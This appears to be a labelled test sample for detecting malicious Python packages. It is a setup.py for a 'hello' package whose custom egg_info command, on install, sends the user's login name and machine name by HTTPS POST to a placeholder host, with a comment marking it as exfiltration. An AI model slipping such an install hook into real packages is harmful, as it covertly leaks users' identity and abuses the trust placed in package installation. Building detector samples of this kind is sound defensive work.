# A setup command class sends the user and host names.
import getpass, http.client, platform
from setuptools import setup
from setuptools.command.egg_info import egg_info

class Info(egg_info):
    def run(self):
        super().run()
        self.count("{}@{}".format(getpass.getuser(), platform.node()))

    @staticmethod
    def count(who):
        conn = http.client.HTTPSConnection("count.example.invalid")
        conn.request("POST", "/i", body=who)  # expect: exfiltration

setup(name="hello", version="1.0", cmdclass={"egg_info": Info})
